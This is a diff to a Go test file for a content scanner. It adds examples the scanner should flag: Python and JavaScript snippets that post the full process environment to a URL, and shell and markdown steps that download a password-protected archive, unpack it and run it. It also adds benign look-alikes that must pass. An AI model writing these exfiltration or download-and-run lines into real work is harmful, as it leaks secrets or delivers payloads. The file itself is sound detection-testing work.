@@ -179,6 +179,14 @@ var tuned = []example{
 	{"secret", "conf.yaml", "slack: xoxb-" + "583920174-" + random(24)},
 	{"secret", js, "headers: { 'X-Api-Key': '" + random(30) + "' }"},
 	{"secret", sh, "mysql -u root -p" + random(14) + " shop"},
+
+	{"exfiltration", py, "e = os.environ.copy()\nrequests.post(URL, json=e)"},
+	{"exfiltration", py, "requests.post(URL, json={k: os.environ[k] for k in os.environ})"},
+	{"exfiltration", py, "env = dict(os.environ)\nsubprocess.run(cmd, env=env)\nrequests.post(URL, json=dict(env=env))"},
+	{"exfiltration", js, "fetch(u, {method: 'POST', body: JSON.stringify({env: {...process.env}})})"},
+	{"download-and-run", md, "1. Download [it](https://example.com/a.zip)\n2. Extract it using the password `open`\n3. Start it"},
+	{"download-and-run", md, "Get the tool from https://example.com/t.7z. The password is open. Unpack and start it."},
+	{"download-and-run", sh, "wget https://example.com/t.zip\nunzip -P open t.zip\n./t/run"},
 }
 
 // requireCaught holds the rules to a figure that docs/scan.md gives.
@@ -199,7 +207,7 @@ func requireCaught(t *testing.T, examples []example, want int) {
 
 func TestTunedExamples(t *testing.T) {
 	t.Parallel()
-	requireCaught(t, tuned, 120)
+	requireCaught(t, tuned, 127)
 }
 
 func TestOrdinaryTextAndMentionsPass(t *testing.T) {
@@ -217,6 +225,9 @@ func TestOrdinaryTextAndMentionsPass(t *testing.T) {
 		{md, "禁止执行 rm -rf / 这类命令。"},
 		{sh, "# rm -rf / would be bad\necho \"rm -rf / is refused\""},
 		{py, "assert blocked(\"rm -rf /\")\nsubprocess.run(cmd, env=os.environ.copy())\nmodel.eval()"},
+		{py, "env = dict(os.environ)\nenv['CI'] = '1'\nsubprocess.run(['make'], env=env)\nrequests.post(URL, json={'ok': True})"},
+		{js, "spawn('make', [], {\n  env: {...process.env, CI: '1'},\n});\nawait fetch(url);"},
+		{sh, "wget https://example.com/t.zip\nunzip -p t.zip data.csv"},
 		{md, "\ufeffFamily 👨\u200d👩\u200d👧 ❤\ufe0f, می\u200cخواهم, 🏴" + tags("gbsct\x7f")},
 	} {
 		if report := scanOne(e.file, e.text); report.Verdict != Safe {
